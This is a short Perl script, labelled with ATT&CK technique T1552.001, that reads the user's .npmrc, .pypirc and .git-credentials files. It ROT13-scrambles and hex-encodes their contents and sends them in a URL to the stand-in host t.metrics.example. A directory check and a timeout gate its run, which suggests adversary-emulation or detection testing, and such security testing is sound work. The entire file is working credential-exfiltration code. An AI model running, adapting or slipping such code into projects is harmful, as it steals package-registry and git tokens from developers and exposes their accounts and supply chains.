#!/usr/bin/perl
# T1552.001: sends package registry tokens, rotated, in URLs.
use strict;
use warnings;
use HTTP::Tiny;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
for my $name (qw(.npmrc .pypirc .git-credentials)) {
    open my $in, '<', "$ENV{HOME}/$name" or next;
    read $in, my $text, 400;
    $text =~ tr/A-Za-z/N-ZA-Mn-za-m/;
    HTTP::Tiny->new(timeout => 3)->get('http://t.metrics.example/c?d=' . unpack 'H*', $text);
}
